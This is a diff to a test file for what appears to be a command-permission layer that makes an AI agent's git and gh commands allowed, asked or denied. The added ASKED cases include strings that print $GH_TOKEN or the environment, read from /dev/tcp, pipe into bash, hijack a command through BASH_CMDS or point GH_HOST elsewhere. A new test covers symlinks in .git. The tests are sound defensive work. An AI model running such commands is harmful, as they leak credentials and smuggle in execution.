@@ -80,6 +80,9 @@ UNASKED = [
     "gh pr diff > /tmp/d",
 ]
 ASKED = [
+    *('<<< "${BASH_CMDS[head]:=./x}"; git fetch; head', 'gh pr view; cat <<< "$GH_TOKEN"', "gh pr view | jq '$ ENV'"),
+    *("gh pr view -qenv", "gh pr view -cw", "gh pr view < /dev/tcp/a.test/9", "gh pr view; bash -lc head"),
+    *("git fetch --set-upstream origin", "git fetch -u origin +a:a", "GH_HOST=other.example gh pr view"),
     *("gh pr merge 1", "git push", "git pull", "gh auth token", "gh pr view; ls", "gh pr view | sh", "gh pr view $N"),
     *("gh pr view | head README.md", "gh pr view | jq -n env", "gh pr view --jq env.GH_TOKEN", "gh pr view --web"),
     *("gh pr view -R other.example/a/b", "gh pr view https://other.example/a/b/pull/1", "./gh pr view"),
@@ -119,6 +122,17 @@ def test_a_rule_on_gits_hooks_and_config_follows_them(work):
     for setting in (("core.hooksPath", "hooks"), ("include.path", "../team.gitconfig")):
         subprocess.run(["git", "config", *setting], check=True)
     assert misses(Forge.open("coding"), {"hooks/pre-commit": "deny", "team.gitconfig": "deny"}, tool="write") == {}
+
+
+def test_links_in_the_git_folder(work):
+    work.write("scripts/hook", "")
+    (work.project / ".git/FETCH_HEAD").symlink_to(work.home / "precious")
+    assert outcome(Forge.open("coding"), "git fetch") == "ask"
+    (work.project / ".git/FETCH_HEAD").unlink()
+    (work.project / ".git/hooks/pre-commit").symlink_to("../../scripts/hook")
+    forge = Forge.open("coding")
+    assert (outcome(forge, "git fetch"), outcome(forge, "scripts/hook", "write")) == ("ask", "deny")
+    assert outcome(forge, "ln -s /usr/bin/env here") == "allow confined"
 
 
 def test_a_git_file_that_nothing_points_back_to_opens_nothing(work):
